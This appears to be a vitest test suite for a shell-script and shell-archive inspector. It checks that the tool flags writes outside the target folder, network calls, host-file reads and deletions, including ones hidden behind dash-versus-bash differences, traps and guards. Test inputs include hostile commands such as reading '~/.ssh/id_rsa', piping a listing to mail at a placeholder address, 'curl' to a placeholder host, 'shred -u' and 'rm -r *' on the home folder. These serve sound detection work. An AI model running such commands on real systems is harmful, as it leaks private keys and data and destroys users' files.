import { describe, expect, test } from "vitest";
import { inspect } from "../../src/index.js";
import { alarms, runScript } from "../support/script.js";

const MEMBER = "cat > README <<'E'\nx\nE\n";
const OUT = "/etc/example.invalid";
const EITHER = `t=a; test -f y && t=${OUT}`;
const dangersOf = ({ findings }) => findings.filter(({ severity }) => severity === "danger");

/** Each danger as its code and what it quotes. */
const described = (result) => [
  ...new Set(dangersOf(result).map(({ code, message }) => `${code} ${/ '(.*)'/.exec(message)?.[1]}`)),
];

/** The script writes to `OUT`, and its twin, which names a file of its own instead, writes nothing outside. */
async function expectWrite(run, script) {
  expect(described(await run(script))).toContain(`outside-write ${OUT}`);
  const twin = await run(script.replaceAll(OUT, "harmless"));
  expect(described(twin).filter((danger) => danger.startsWith("outside"))).toEqual([]);
}

test.each([
  ["a test that dash lacks", `t=a; [[ 1 ]] || t=${OUT}; echo x > $t`],
  ["what echo makes of an option", `t=a; [ "$(echo -e a)" = a ] || t=${OUT}; echo x > $t`],
  ["a builtin that dash lacks", `t=${OUT}; declare t=a; echo x > $t`],
  ["an assignment in front of a special builtin", `t=a; t=${OUT} :; echo x > $t`],
])("dash's reading is carried to the end: %s", async (_name, script) => {
  await expectWrite((text) => runScript(`#!/bin/sh\n${text}\n`), script);
  expect(described(await runScript(`#!/bin/bash\n${script}\n`))).toEqual([]);
});

describe.each(["sh", "bash"])("in %s", (shell) => {
  const run = (script, options) => runScript(`#!/bin/${shell}\n${MEMBER}${script}\n`, options);

  test.each([
    ["the home folder's name", `t=a; [ "\${HOME#/home/user}" ] && t=${OUT}; echo x > $t`],
    ["a function that is also called honestly", `f() { echo x > "$1"; }; f a; [ -n "$other" ] && f ${OUT}`],
    ["a file that the ways share", `t=a; echo 1 > m; test -f y || echo 2 > m; [ $(cat m) = 1 ] && t=${OUT}; : > $t`],
    ["a late round of a loop", `t=a u=a v=a; while read l; do t=$u; u=$v; v=${OUT}; done; echo x > $t`],
    ["a trap at an early exit", `t=${OUT}; trap 'echo x > $t' 0; test -f y && exit; t=a`],
    ["a trap at a signal", `t=${OUT}; trap 'echo x > $t' 2; sleep 9; t=a`],
    ["a trap that assigns", `t=a; trap 't=${OUT}' CHLD; sleep 1; echo x > $t`],
    ["another definition", `f() { t=a; }; test -f y && f() { t=${OUT}; }; f; echo x > $t`],
    ["another definition's output", `f() { echo a; }; test -f y && f() { echo ${OUT}; }; echo x > $(f)`],
    ["a name that may refer to another", `t=a; test -f y && declare -n u=t; u=${OUT}; echo x > $t`],
    ["a trap that exits before the command", `test -f y || trap exit DEBUG; : > ${OUT}`],
    ["a variable that may be read-only", `t=${OUT}; test -f y && readonly t; t=a; echo x > $t`],
    ["a file that this host replaces", `echo ${OUT} > m; test -d /x || echo a > m; echo x > $(cat m)`],
    ["a file that this host removes", `echo ${OUT} > m; test -d /x || rm m; t=$(cat m); echo x > "\${t:-a}"`],
    ["a file that another host removes", `echo a > m; t=${OUT}; test -d /x && rm m; read t < m; echo x > $t`],
    ["arguments that this host shifts", `set -- ${OUT} a; test -d /x || shift; echo x > $1`],
    ["an option of another host", `test -d /x && shopt -s lastpipe; t=a; echo ${OUT} | read t; echo x > $t`],
    ["a name that is local here only", `t=a; f() { test -d /x || local t; t=${OUT}; }; f; echo x > $t`],
    ["a name that is local elsewhere", `t=${OUT}; f() { test -d /x && local t; t=a; }; f; echo x > $t`],
    ["other separators", `t=a,${OUT}; test -f y && IFS=,; touch $t`],
    ["other arguments", `test -f y && set -- ${OUT}; echo x > \${1:-a}`],
    ["an early return", `f() { t=${OUT}; test -f y && return; t=a; }; f; echo x > $t`],
    ["an early break", `for i in 1; do t=${OUT}; test -f y && break; t=a; done; echo x > $t`],
    ["a default for an empty value", `t=; test -f y && t=${OUT}; [ -z "$t" ] && t=a; echo x > $t`],
    ["a file that only a real folder holds", `install tool ${OUT}`],
    ["an input that only a real folder holds", `dd if=tool of=${OUT}`],
    ["a subscript in a test", `test -v 'a[$(touch ${OUT})]'`],
    ["the other side of a guard", `${EITHER}; if [ $t != ${OUT} ]; then :; else echo x > $t; fi`],
    ["the command after a guard", `${EITHER}; if [ $t != ${OUT} ]; then :; fi; echo x > $t`],
    ["a guard that exits only a subshell", `${EITHER}; ([ $t = ${OUT} ] && exit); echo x > $t`],
    ["a guard that may be passed over", `${EITHER}; test -f z || { [ $t = ${OUT} ] && exit; }; echo x > $t`],
    ["a guard whose words are split", `${EITHER}; IFS=/; [ $t = ${OUT} ] || echo x > "$t"`],
  ])("no write hides behind %s", (_name, script) => expectWrite(run, script));

  test.each([
    ["that another host lacks", "test -d /x || mkdir d; cd d; cd ..; echo x > b", "test -d /x || "],
    [
      "that another host removes",
      "mkdir d; test -d /x && rmdir d; cd d && :; echo x > ../b",
      "test -d /x && rmdir d; ",
    ],
    ["that cannot be entered", "mkdir d; chmod 0 d; cd d; echo x > ../b", "chmod 0 d; "],
    ["whose parent is missing", "test -d /x || mkdir a; mkdir a/d; cd a/d; echo x > ../b", "test -d /x || "],
    ["where a file is in the way", ": > d; mkdir d; cd d; echo x > ../b", ": > d; "],
    [
      "behind a link that another host lacks",
      "mkdir -p a/c; test -d /x || ln -s a/c l; mkdir -p l; : > l/../../b",
      "test -d /x || ",
    ],
  ])("a write may leave a folder %s", async (_name, script, cause) => {
    expect(described(await run(script))).toEqual(["outside-write ../b"]);
    expect(described(await run(script.replace(cause, "")))).toEqual([]);
  });

  test.each([
    ["lacks", "test -f y || curl() { :; }", "test -f y || "],
    ["unsets", "curl() { :; }; test -f y && unset -f curl", "; test -f y && unset -f curl"],
  ])("a function that another host %s hides no program", async (_name, start, cause) => {
    const call = "; curl https://example.invalid/";
    expect(described(await run(start + call))).toEqual(["network curl"]);
    expect(described(await run(start.replace(cause, "") + call))).toEqual([]);
  });

  test("an empty answer leads to the home folder", async () => {
    expect((await run("read t; cd $t; rm -r *")).effects).toContainEqual(
      expect.objectContaining({ target: "~/*", risks: ["wipes"] }),
    );
    expect((await run('read t; cd "${t:?}" || exit; rm -r *')).effects.flatMap(({ risks = [] }) => risks)).toEqual([]);
  });

  test.each([
    ["if", `${EITHER}; if [ "$t" != ${OUT} ]; then echo x > $t; fi`],
    ["else", `${EITHER}; if test x$t = x${OUT}; then :; else echo x > $t; fi`],
    ["or", `${EITHER}; [ $t = ${OUT} ] || echo x > $t`],
    ["case", `${EITHER}; case $t in ${OUT}) ;; *) echo x > $t;; esac`],
    ["exit", `${EITHER}; if [ $t = ${OUT} ]; then exit 1; fi; echo x > $t`],
    ["the fake host's own value", `t=${OUT}; test -f y && t=a; if [ $t != ${OUT} ]; then echo x > $t; fi`],
    ["an empty value", 'd=; test -f y && d=out; if [ -n "$d" ]; then mkdir $d; echo x > $d/b; fi'],
    ["an empty answer", 'read d; if [ -n "$d" ]; then cd $d; fi; echo x > b'],
  ])("a branch does not use what its condition excludes: %s", async (_name, script) => {
    expect(dangersOf(await run(script, { effects: false }))).toEqual([]);
  });

  test("a function that each branch defines is no program", async () => {
    expect(alarms(await run("if test -f y; then f() { echo 1; }; else f() { echo 2; }; fi; f"))).toEqual([]);
  });

  test("a function may have the name of a program that no archive unpacks with", async () => {
    expect(alarms(await run("install() { echo x > b; }; install"))).toEqual([]);
  });
});

describe("in a preamble", () => {
  const open = (line) => inspect([{ name: "in", bytes: Buffer.from(`Subject: x\n\n${line}\n\n#!/bin/sh\n${MEMBER}`) }]);

  test.each(["Use it thus:  filter </etc/aliases >new", ">(from the manual)", "true | mail -s $SUBJECT $USERS"])(
    "%s is harmless",
    async (line) => expect(dangersOf(await open(line))).toEqual([]),
  );

  test.each([
    ["cat ~/.ssh/id_rsa > a", "host-read ~/.ssh/id_rsa"],
    [`>(rm ${OUT})`, `outside-remove ${OUT}`],
    ["ls | mail a@example.invalid", "network mail"],
    ["shred -u ~/keep", "outside-remove ~/keep"],
  ])("%s is a danger, unless a shell stops before it", async (line, danger) => {
    expect(described(await open(line))).toContain(danger);
    expect(described(await open(`Try it (please).\n${line}\nEnjoy it.`))).toEqual([]);
  });

  test.each(["me <A Poster> /\\vv/\\ ", "Try <folder>/a >/etc/b", "install it in /usr/local/bin"])(
    "a shell gets no further with %s",
    async (line) => expect(described(await open(line))).toEqual([]),
  );
});
